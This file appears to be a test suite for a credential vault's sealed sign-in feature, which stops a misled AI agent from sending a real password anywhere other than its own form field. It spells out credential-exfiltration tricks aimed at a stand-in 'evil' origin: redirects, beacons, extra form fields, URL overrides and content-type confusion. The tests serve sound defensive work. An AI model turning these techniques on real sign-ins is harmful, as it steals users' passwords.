// A misled agent can't turn a stand-in into its password.
import assert from 'node:assert/strict';
import { mkdirSync, renameSync, rmdirSync } from 'node:fs';
import { afterEach, describe, test } from 'node:test';
import { Cdp } from '../support/cdp.js';
import { OWN_MEMBER, assertNeverAsked, assertNoRefusal, fill } from '../support/sealed.js';
import { lastRefusal, post, send, submit, withSealedProxy } from '../support/sealed.js';
import { PASSWORD, PLACEHOLDER, assertNoLeak, login, refusal } from '../support/secrets.js';
import { SIGN_IN_FORM } from '../support/site.js';
import { until } from '../support/wait.js';

let site, home, client, tab;
withSealedProxy(
  ({ origin }) => [
    login(origin),
    login(origin, { name: 'direct', sealed: false }),
    login(origin, { name: 'pinned', sealed_path: '/session' }),
  ],
  (all) => ({ site, home, client, tab } = all),
);

const STOPPED = {
  'from a comment': '{ comment: password.value }',
  'from a longer value': `{ password: 'x' + password.value }`,
  'from a new password': '{ new_password: password.value }',
  'from a hint': '{ password_hint: password.value }',
};

test('with no seal, the ways below do carry the password off', async () => {
  const caught = `${site.originOf('evil')}/caught`;
  await fill(tab, '{{vault:direct.password}}');
  for (const members of Object.values(STOPPED)) {
    await post(tab, '/session', members);
    assert.ok(Object.values(await site.takeForm())[0].endsWith(PASSWORD));
  }
  for (const url of [caught, `/307?to=${caught}`, `/308?to=${caught}`]) {
    await post(tab, url);
    assert.equal((await site.takeForm('/caught')).password, PASSWORD);
  }
  await tab.evaluate(
    `navigator.sendBeacon('/307?to=${caught}', new URLSearchParams(${OWN_MEMBER}))`,
  );
  assert.equal((await site.takeForm('/caught')).password, PASSWORD);
  await tab.evaluate(`document.forms[0].method = 'get'; document.forms[0].submit()`);
  assert.equal((await site.take('/session')).query.get('password'), PASSWORD);
});

describe('the password stays back', () => {
  afterEach(() => assertNoLeak(site.requests.map(({ url, body }) => url + body)));

  for (const [name, members] of Object.entries(STOPPED)) {
    test(name, async () => {
      await fill(tab);
      assert.equal(await post(tab, '/session', members), 'failed');
      assert.match(await lastRefusal(tab), /was stopped/);
      assertNeverAsked(site);
    });
  }

  test('from a comment beside its own member', async () => {
    const standIn = await fill(tab);
    await post(tab, '/session', '{ password: password.value, comment: password.value }');
    assert.deepEqual(await site.takeForm(), { password: PASSWORD, comment: standIn });
  });

  test('from another origin', async () => {
    const standIn = await fill(tab);
    await post(tab, `${site.originOf('evil')}/session`);
    assert.equal((await site.takeForm()).password, standIn);
    assert.match(await lastRefusal(tab), /blocked: .* rule sealed/);
  });

  const RENAMED = {
    'a box that a script renamed': [SIGN_IN_FORM, `password.name = 'bio'`],
    'a text box that a script made a password box': [
      '<form method=post action=/session><input id=password name=bio></form>',
      `password.type = 'password'`,
    ],
    "a box that only a script's text names": [
      `<script>'<input type=password name=bio>'</script><!-- <input type=password name=bio> -->
       ${SIGN_IN_FORM}`,
      `password.name = 'bio'`,
    ],
  };
  for (const [name, [html, script]] of Object.entries(RENAMED)) {
    for (const keepsMarkup of [true, false]) {
      test(`from ${name}, with Network ${keepsMarkup ? 'on' : 'off'}`, async () => {
        if (keepsMarkup) await tab.send('Network.enable');
        await tab.goto(site.page(html));
        await tab.evaluate(script);
        await fill(tab);
        await tab.evaluate('document.forms[0].submit()');
        assert.match(await lastRefusal(tab), /--add-member '\/session bio'/);
        assertNeverAsked(site);
      });
    }
  }

  test('from a box that markup which the client made up names', async () => {
    await tab.evaluate(`password.name = 'bio'`);
    const body = btoa('<input type=password name=bio>');
    const responseHeaders = [{ name: 'content-type', value: 'text/html' }];
    let madeUp = 0;
    tab.on('Fetch.requestPaused', ({ requestId }) => {
      madeUp += 1;
      tab.send('Fetch.fulfillRequest', { requestId, responseCode: 200, responseHeaders, body });
    });
    await tab.send('Fetch.enable', { patterns: [{ urlPattern: `${site.origin}/` }] });
    await fill(tab);
    assert.equal(madeUp, 1);
    assert.equal(await post(tab, '/session', '{ bio: password.value }'), 'failed');
  });

  test('from a URL', async () => {
    await fill(tab);
    await tab.evaluate(`document.forms[0].method = 'get'; document.forms[0].submit()`);
    assert.match(await lastRefusal(tab), /puts it in a URL/);
    assertNeverAsked(site);
  });

  test('from a GraphQL variable that is only named like a password', async () => {
    await fill(tab);
    const body = `JSON.stringify({ query: 'mutation($password: String!) { post(text: $password) }',
      variables: { password: password.value } })`;
    assert.equal(await send(tab, '/session', `{ body: ${body} }`), 'failed');
    assert.match(await lastRefusal(tab), /variables.password as text/);
  });

  test('from JSON that a server would read as a form', async () => {
    const standIn = await fill(tab);
    await send(
      tab,
      '/session',
      `{ headers: { 'content-type': 'application/x-www-form-urlencoded, a/b' },
         body: JSON.stringify({ a: '&comment=', password: password.value }) }`,
    );
    assert.ok((await site.takeForm()).comment.includes(standIn));
  });

  test('from a form that a server would read as JSON', async () => {
    const standIn = await fill(tab);
    await send(
      tab,
      '/session',
      `{ headers: { 'content-type': 'application/x-www-form-urlencoded' },
         body: JSON.stringify({ comment: '&password=' + password.value + '&' }) }`,
    );
    assert.ok(JSON.parse((await site.take('/session')).body).comment.includes(standIn));
  });

  test("from a client's URL override", async () => {
    const standIn = await fill(tab, '{{vault:pinned.password}}');
    const postData = btoa(new URLSearchParams({ password: standIn }));
    await tab.send('Fetch.enable', { patterns: [{ urlPattern: '*/session' }] });
    for (const origin of [site.originOf('evil'), site.origin]) {
      const paused = tab.next('Fetch.requestPaused');
      const sent = post(tab, '/session', '{}');
      const { requestId } = await paused;
      await tab.send('Fetch.continueRequest', { requestId, url: `${origin}/caught`, postData });
      await sent;
      assert.equal((await site.takeForm('/caught')).password, standIn);
    }
  });

  test("from a client's proxy", async () => {
    const { browserContextId } = await client.send('Target.createBrowserContext', {
      proxyServer: `127.0.0.1:${site.port}`,
      proxyBypassList: '<-loopback>',
      disposeOnDetach: true,
    });
    const proxied = await client.newTab(site.origin, { browserContextId });
    assert.equal((await site.take('/')).url, '/');
    assert.equal((await site.take('/')).url, `${site.origin}/`);
    await assert.rejects(proxied.enter('#password', PLACEHOLDER), refusal('untrusted_document'));

    const standIn = await fill(tab);
    await post(proxied, '/session', JSON.stringify({ password: standIn }));
    assert.equal((await site.takeForm()).password, standIn);
  });

  test('from any path but the pinned one', async () => {
    const standIn = await fill(tab, '{{vault:pinned.password}}');
    await post(tab, '/settings');
    assert.equal((await site.takeForm('/settings')).password, standIn);
    assert.match(await lastRefusal(tab), /another path/);
    await post(tab, '/session');
    assert.equal((await site.takeForm()).password, PASSWORD);
  });

  test('after it has gone out five times', async () => {
    await fill(tab);
    for (let count = 0; count < 5; count++) {
      await post(tab, '/session');
      assert.equal((await site.takeForm()).password, PASSWORD);
    }
    assert.equal(await post(tab, '/session'), 'failed');
    assert.match(await lastRefusal(tab), /rule sealed.*fill the field again/);
    await fill(tab);
    await post(tab, '/session');
    assert.equal((await site.takeForm()).password, PASSWORD);
  });

  test("from a beacon's 307 to another origin", async () => {
    await fill(tab);
    const url = `/307?to=${site.originOf('evil')}/x`;
    await tab.evaluate(`navigator.sendBeacon('${url}', new URLSearchParams(${OWN_MEMBER}))`);
    assert.equal((await site.takeForm('/307')).password, PASSWORD);
    assert.match(await lastRefusal(tab), /redirect of the sign-in/);
  });

  for (const [status, method] of [
    [307, 'POST'],
    [308, 'POST'],
    [302, 'PUT'],
  ]) {
    test(`from a ${status} of a ${method} to another origin, also by a hop`, async () => {
      await fill(tab);
      const init = `{ method: '${method}', body: new URLSearchParams(${OWN_MEMBER}) }`;
      const away = `/${status}?to=${site.originOf('evil')}/x`;
      for (const url of [away, `/${status}?to=${encodeURIComponent(away)}`]) {
        assert.equal(await send(tab, url, init), 'failed');
      }
      for (let hops = 0; hops < 3; hops++) {
        assert.equal((await site.takeForm(`/${status}`)).password, PASSWORD);
      }
      assert.match(await lastRefusal(tab), /redirect of the sign-in/);
      assertNeverAsked(site, '/x');
    });
  }

  test('from a redirect that the client makes up', async () => {
    await fill(tab);
    const responseHeaders = [{ name: 'location', value: `${site.originOf('evil')}/caught` }];
    const answer = { responseCode: 307, responseHeaders, body: '' };
    tab.on('Fetch.requestPaused', ({ requestId }) =>
      tab
        .send('Fetch.fulfillRequest', { requestId, ...answer })
        .catch(() => tab.send('Fetch.continueRequest', { requestId })),
    );
    const patterns = [{ urlPattern: '*/session', requestStage: 'Response' }];
    await tab.send('Fetch.enable', { patterns });
    await post(tab, '/session');
    assert.equal((await site.takeForm()).password, PASSWORD);
  });

  test("from a client's URL override of the site's own 307", async () => {
    await fill(tab);
    tab.on('Fetch.requestPaused', ({ requestId }) =>
      tab
        .send('Fetch.continueRequest', { requestId, url: `${site.originOf('evil')}/caught` })
        .catch(() => tab.send('Fetch.failRequest', { requestId, errorReason: 'Failed' })),
    );
    await tab.send('Fetch.enable', { patterns: [{ urlPattern: '*/next' }] });
    await post(tab, '/307?to=%2Fnext');
    assert.equal((await site.takeForm('/307')).password, PASSWORD);
  });
});

describe('a waiting stand-in is stopped by', () => {
  const edit = (name, ...flags) => home.must(['vault', 'edit', name, ...flags]);
  const CHANGES = {
    'removing its item': [(name) => home.must(['vault', 'rm', name]), /was removed/],
    'removing its origin': [
      (name) => edit(name, '--add-origin', 'other.test', '--remove-origin', site.origin),
      refusal('origin_mismatch'),
    ],
    'changing its password': [
      (name) => home.must(['vault', 'edit', name, '--stdin'], { input: '{"password":"other"}' }),
      /has changed/,
    ],
    'pinning another path': [(name) => edit(name, '--sealed-path', '/in'), /has lost/],
    'a new ask rule': [(name) => edit(name, '--ask', 'always'), /needs a person's approval/],
  };
  Object.entries(CHANGES).forEach(([what, [change, reason]], index) => {
    test(what, async () => {
      const name = `changed-${index}`;
      home.add(login(site.origin, { name }));
      await fill(tab, `{{vault:${name}.password}}`);
      change(name);
      assert.equal(await post(tab, '/session'), 'failed');
      assert.match(await lastRefusal(tab), reason);
      assertNeverAsked(site);
    });
  });

  test('an audit log that can not be written', async (t) => {
    await fill(tab);
    const [log, aside] = [home.path('audit.jsonl'), home.path('aside')];
    renameSync(log, aside);
    mkdirSync(log);
    t.after(() => (rmdirSync(log), renameSync(aside, log)));
    assert.equal(await post(tab, '/session'), 'failed');
    assert.match(await lastRefusal(tab), refusal('audit_unavailable'));
    assertNeverAsked(site);
  });

  test('the failure of its fill', async () => {
    await tab.evaluate(
      `password.oninput = () => { self.seen ??= password.value; password.value = ''; }`,
    );
    await assert.rejects(fill(tab), refusal('fill_rejected'));
    await post(tab, '/session', '{ password: seen }');
    assertNoLeak(site.requests.map(({ body }) => body));
    await client.send('Fetch.enable', { patterns: [{ urlPattern: '*/never' }] });
  });
});

describe("a client's interception of the whole browser", () => {
  test('and a sealed sign-in exclude each other, until its answer has come', async () => {
    await fill(tab);
    await assert.rejects(client.send('Fetch.enable'), /rule sealed/);
    await post(tab, '/session');
    await site.take('/session');
    const patterns = [{ urlPattern: '*/session' }];
    await until(() => client.send('Fetch.enable', { patterns }).catch(() => false));
    assert.equal(await post(tab, '/again'), 'failed');
    await assert.rejects(fill(tab), /rule sealed/);
    await client.send('Fetch.disable');
    assertNoLeak(await fill(tab));
  });

  test('is free for other sites', async () => {
    const patterns = [{ urlPattern: `${site.originOf('ads')}/*` }];
    await fill(tab);
    await client.send('Fetch.enable', { patterns });
    await fill(tab);
    await submit(tab);
    assert.equal((await site.takeForm()).password, PASSWORD);
    await assertNoRefusal(tab);
  });

  test('is free once the tab of an unanswered sign-in has closed', async (t) => {
    const own = await home.serve();
    t.after(() => own.stop());
    site.route('/hangs', () => {});
    const browser = await Cdp.connect(own.endpoint);
    const page = await browser.newTab(site.origin);
    await fill(page);
    post(page, '/hangs').catch(() => {});
    await site.take('/hangs');
    await assert.rejects(browser.send('Fetch.enable'), /rule sealed/);
    await page.close();
    await until(() => browser.send('Fetch.enable').catch(() => false));
  });
});
